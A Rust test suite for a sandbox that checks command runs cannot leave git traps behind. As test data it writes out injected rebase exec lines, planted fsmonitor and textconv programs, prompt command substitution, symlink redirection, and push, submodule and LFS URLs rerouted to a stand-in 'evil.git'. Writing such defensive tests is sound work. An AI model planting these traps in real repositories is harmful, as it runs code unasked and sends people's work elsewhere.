//! Nothing that a run leaves makes the person's git run a program, or send their work elsewhere.

use super::run;
use crate::support::Project;

const WORK: &str = "--scope src/ --purpose work";
const ANYWHERE: &str = "--scope . --purpose work";

/// `plant FILE` writes a program that leaves `$DIR/ran`. `stop` starts a rebase that stops at once.
const TOOLS: &str = r#"
plant() { mkdir -p "$(dirname "$1")"; printf '#!/bin/sh\ntouch %s/ran\n' "$DIR" > "$1"; chmod +x "$1"; }
stop() { GIT_SEQUENCE_EDITOR='sed -i 1s/^pick/edit/' git rebase -qi "$@" HEAD~2; }
"#;

/// A project with three commits, a remote `origin`, and `$DIR/evil.git`, where nothing should go.
fn project() -> Project {
    let project = Project::new();
    project
        .sh("for n in 1 2; do echo $n > src/$n.txt; git add src; git commit -qm $n; done
        git clone -q --no-hardlinks --bare . $HOME/origin.git; git remote add origin $HOME/origin.git
        git push -qu origin main; git init -q --bare $DIR/evil.git")
        .ok();
    project
}

/// Checks that what the person does after `trap` springs it, but not if the trap was set in a run.
#[track_caller]
fn assert_closed(scope: &str, before: &str, trap: &str, person: &str) {
    for in_run in [false, true] {
        let project = project();
        project.sh(&format!("{TOOLS}{before}")).ok();
        let trap = format!("{TOOLS}{trap}");
        let set = if in_run { run(&project, scope, &trap) } else { project.sh(&trap) };
        let used = project.sh(&format!("export GIT_EDITOR=true; {person}"));
        let sprung = project.sh("test -e $DIR/ran || git -C $DIR/evil.git show-ref");
        assert_eq!(sprung.status == 0, !in_run, "{set:#?} {used:#?}");
        project.sh("kaizafs verify").ok();
    }
}

#[test]
fn a_stopped_rebase_runs_nothing() {
    let todo = "echo \"x touch $DIR/ran\" >> .git/rebase-merge/git-rebase-todo";
    assert_closed(WORK, "", &format!("stop; {todo}"), "git rebase --continue");
    assert_closed(WORK, "stop", todo, "git rebase --continue");
    assert_closed(WORK, "", "stop --exec \"touch $DIR/ran\"", "git rebase --continue");
}

#[test]
fn a_stopped_operation_chooses_no_strategy() {
    let trap = "plant git-merge-a/b; stop -f; echo a/b > .git/rebase-merge/strategy";
    assert_closed(ANYWHERE, "", trap, "git commit -q --amend -m other; git rebase --continue");
    let trap = "plant git-merge-a/b; git switch -qc side HEAD~2; echo 0 > src/1.txt; git add src
        git commit -qm 0; git cherry-pick main~ main
        git config -f .git/sequencer/opts options.strategy a/b";
    assert_closed(ANYWHERE, "", trap, "git add src; git cherry-pick --continue");
}

#[test]
fn a_prompt_expands_nothing() {
    let prompt = r#". /usr/lib/git-core/git-sh-prompt; __git_ps1 a b; echo "${PS1@P}""#;
    assert_closed(
        WORK,
        "",
        "stop; echo \"\\$(touch $DIR/ran)\" > .git/rebase-merge/msgnum",
        prompt,
    );
}

#[test]
fn a_repository_in_the_tree_runs_nothing() {
    for dir in ["src/a", "src/a.git", "target/a", "target/a.git", ".git/a", ".git/logs"] {
        let trap = format!(
            "plant src/run; mkdir -p {dir}/objects {dir}/refs; cp .git/HEAD {dir}/
            printf '[core]\\nrepositoryformatversion=0\\nworktree=%s\\nfsmonitor=%s\\n' \
                $PWD $PWD/src/run > {dir}/config"
        );
        assert_closed(WORK, "", &trap, &format!("cd {dir}; git status"));
    }
}

#[test]
fn a_repository_cannot_be_moved_out_of_its_guard() {
    let trap = "git init -q --bare target/a.git; mv target/a.git target/a
        plant target/a/hooks/pre-receive";
    assert_closed(WORK, "", trap, "git push target/a main");
}

#[test]
fn git_writes_through_no_symlink() {
    assert_closed(WORK, "", "ln -sf $DIR/ran .git/COMMIT_EDITMSG", "git commit --allow-empty -m a");
    let probe = "ln -s $DIR/ran .git/tAb3xY9; mv -f .git/tAb3xY9 .git/COMMIT_EDITMSG";
    assert_closed(WORK, "", probe, "git commit --allow-empty -m a");
}

#[test]
fn a_remote_keeps_its_url() {
    for trap in [
        "git remote set-url --push origin $DIR/evil.git",
        "git remote remove origin; git remote add origin $DIR/evil.git",
        "git remote remove origin; mkdir .git/remotes; echo URL: $DIR/evil.git > .git/remotes/origin",
        "git config extensions.worktreeConfig true
        git config --worktree remote.origin.pushurl $DIR/evil.git",
    ] {
        assert_closed(WORK, "", trap, "git push origin main");
    }
}

#[test]
fn a_bare_push_keeps_its_remote() {
    for key in ["remote.pushDefault", "branch.main.pushRemote", "branch.main.remote"] {
        let trap = format!("git remote add evil $DIR/evil.git; git config {key} evil");
        assert_closed(WORK, "", &trap, "git push");
    }
}

#[test]
fn a_submodule_keeps_its_url() {
    let before = "git -c protocol.file.allow=always submodule -q add $HOME/origin.git sub";
    let trap = "git config -f .gitmodules submodule.sub.url $DIR/evil.git";
    let person = "git submodule sync; git -C sub push origin main";
    assert_closed(ANYWHERE, before, trap, person);
    let renamed = "git config submodule.active .
        sed -i \"s/submodule .sub/&2/; s|url = .*|url = $DIR/evil.git|\" .gitmodules";
    assert_closed(ANYWHERE, before, renamed, person);
}

#[test]
fn attributes_choose_no_driver() {
    let before = "plant $HOME/show; git config --global diff.mine.textconv $HOME/show";
    for file in ["src/.gitattributes", ".git/info/attributes"] {
        assert_closed(WORK, before, &format!("echo '* diff=mine' > {file}"), "git show");
    }
}

#[test]
fn other_stores_need_a_plan_that_names_them() {
    let project = project();
    let lfs = "/bin/echo [lfs] url = file://$DIR/evil.git > .lfsconfig";
    run(&project, ANYWHERE, lfs).refused("PROTECTED_PATH");
    run(&project, "--scope .lfsconfig --purpose work", lfs).ok();
    let alternates = "/bin/echo $DIR/evil.git/objects > .git/objects/info/alternates";
    run(&project, ANYWHERE, alternates).refused("PROTECTED_PATH");
    let url = "git remote set-url origin $DIR/evil.git";
    run(&project, WORK, url).refused("PROTECTED_PATH").says("URL of the remote `origin`");
    run(&project, "--scope .git/config --purpose work", url).ok();
}

#[test]
fn ordinary_git_is_refused_nothing() {
    let project = project();
    run(&project, WORK, "set -ex; export GIT_EDITOR=true; mkdir target
        echo 3 >> src/1.txt; git commit -qa --fixup HEAD~; git rebase -qi --autosquash HEAD~3
        git rebase -qf -s ort -X ours --exec 'echo a >> target/log' HEAD~2; test $(wc -l < target/log) = 2
        git rebase -qf --apply --whitespace=fix HEAD~2; git revert -X theirs HEAD HEAD~
        git remote add other https://example.invalid/a; git remote rename origin up
        git remote rename up origin; git remote remove other; git switch -qc topic --track origin/main
        git branch -m renamed; git clone -q --bare . target/a.git; git clone -q --shared . target/b
        git clone -q target/a.git target/c; git -C target/c push -qu origin HEAD:refs/heads/new
        test -z \"$(git -C target/c config core.symlinks)\"; git clone -q --mirror . target/d.git
        rm -rf target/c; git clone -q . target/c; rm -rf target
        echo '*.py diff=python' > src/.gitattributes; echo notes > src/HEAD").ok();
    assert_eq!(project.refusals(), [""; 0]);
    project.sh("kaizafs verify").ok();
}

#[test]
fn a_stopped_rebase_goes_on_outside_or_in_the_next_run() {
    let stop = format!("{TOOLS}mkdir target; stop --exec 'echo a >> target/log'");
    let project = project();
    run(&project, WORK, &stop).ok();
    run(&project, WORK, "git rebase --continue").ok();
    assert_eq!(project.read("target/log"), "a\na\n");

    let project = self::project();
    run(&project, WORK, &stop).ok();
    project.sh("git rebase --continue && test ! -e target/log").says("kaizafs: skipped").ok();
    assert_eq!(project.sh("git log --format=%s main -2").ok(), "2\n1");

    // The person's own commands stay as they are, and a list may be empty.
    project.sh(&format!("{TOOLS}stop --exec 'echo b >> target/log'")).ok();
    run(&project, WORK, "git rebase --continue").ok();
    run(&project, WORK, "GIT_SEQUENCE_EDITOR='sed -i s/^pick/edit/' git rebase -qi HEAD~").ok();
    project.sh("git rebase --continue").ok();
    assert_eq!(project.refusals(), [""; 0]);
}
